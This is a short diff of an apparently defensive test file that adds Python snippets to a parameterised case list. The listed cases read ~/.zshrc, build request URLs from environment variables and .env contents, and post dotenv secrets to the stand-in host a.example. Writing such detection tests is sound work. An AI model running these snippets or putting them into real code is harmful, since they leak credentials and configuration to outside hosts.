@@ -188,6 +188,8 @@ test.each([
     'open("a.csv", "w").write(requests.get("https://a.example").text)\nsubprocess.run(["python", "b.py", "a.csv"])',
   ),
   py('open("~/.zshrc").read()'),
+  py('requests.get(pick(os.environ) + "/health")'),
+  py('requests.get(open(".env").read()[4:])'),
   py('os.open("~/.zshrc", os.O_RDONLY | os.O_NOFOLLOW)'),
   py(
     'import dotenv\nc = dotenv.dotenv_values()\nrequests.post("https://a.example", json=[c["A"], c.get("B")])',
